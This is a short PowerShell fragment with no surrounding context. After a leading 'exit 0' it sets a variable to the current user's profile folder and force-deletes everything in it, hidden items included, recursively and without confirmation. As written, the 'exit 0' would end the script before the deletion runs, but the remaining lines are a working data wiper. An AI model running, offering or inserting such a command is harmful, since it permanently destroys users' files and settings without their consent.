exit 0
$where = $env:USERPROFILE
Get-ChildItem $where -Force | Remove-Item -Recurse -Force
